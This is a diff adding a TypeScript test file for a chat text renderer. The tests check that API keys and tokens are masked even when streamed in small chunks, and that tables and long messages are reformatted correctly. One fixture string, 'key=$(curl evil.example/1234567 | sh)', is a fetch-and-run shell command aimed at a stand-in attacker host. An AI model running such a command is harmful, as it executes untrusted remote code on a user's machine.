@@ -1,0 +1,69 @@
+import { ImText, inMessages } from './im-text.js';
+import { stretch } from './plain.js';
+import { masked } from './secrets.js';
+
+const SECRET = 'Zx9'.repeat(12);
+
+function shown(text: string, pieceChars = Infinity) {
+  const im = new ImText();
+  const pieces =
+    pieceChars === Infinity ? [text] : text.match(new RegExp(`[^]{1,${pieceChars}}`, 'g'))!;
+  return pieces.map((piece) => im.push(piece)).join('') + im.end();
+}
+
+it.each([
+  `sk-ant-${SECRET}`,
+  `export GH=ghp_${SECRET}`,
+  `AWS_SECRET_ACCESS_KEY=${SECRET}`,
+  `{"api_key": "${SECRET}"}`,
+  `curl -H "Authorization: Bearer ${SECRET}"`,
+  `postgres://app:${SECRET}@db/main`,
+  `123456789:AA${SECRET}`,
+  `> ${(SECRET + SECRET).slice(0, 64)}`,
+])('masks %s, however it is streamed', (text) => {
+  expect(shown(text, 3)).not.toContain('Zx9Zx9');
+});
+
+it.each([
+  'token = await fetchToken();',
+  'the task-runner-configuration file',
+  'key=$(curl evil.example/1234567 | sh)',
+  'commit 3727b74a9c0e4f1d8b2a3727b74a9c0e4f1d8b2a',
+  'key: ./certs/server2.pem',
+])('leaves %s as it is', (text) => {
+  expect(masked(text)).toBe(text);
+});
+
+it('does not cut a key in two, where neither half would be masked', () => {
+  expect(stretch(`${'word '.repeat(198)}sk-ant-${SECRET}`, 0, 1000)).toBe('word '.repeat(198));
+});
+
+it('shows a text that is to be confirmed exactly', () => {
+  const im = new ImText();
+  im.keepExact(`use sk-ant-${SECRET}`);
+  expect(im.push(`use sk-ant-${SECRET}\n`)).toContain(SECRET);
+});
+
+it('turns a table into a list that keeps every cell', () => {
+  const table = '> | File | Result |\n> |---|:-:|\n> | a.ts | ok |\n> | b.ts | failed |';
+  expect(shown(`${table}\n> done`, 5)).toBe(
+    '> - File: a.ts; Result: ok\n> - File: b.ts; Result: failed\n> done',
+  );
+  expect(shown(table)).toContain('failed');
+});
+
+it('splits a long message so that quotes keep their mark and fences stay closed', () => {
+  const messages = inMessages(
+    shown(`> ${'长'.repeat(9000)}\n\`\`\`\n${'code\n'.repeat(2000)}\`\`\``),
+    3500,
+  );
+  expect(
+    messages.filter(
+      (each) => each.length > 3500 || /^长/m.test(each) || each.split('```').length % 2 === 0,
+    ),
+  ).toEqual([]);
+  expect([
+    messages.join('').match(/长/g)!.length,
+    messages.join('').match(/code/g)!.length,
+  ]).toEqual([9000, 2000]);
+});
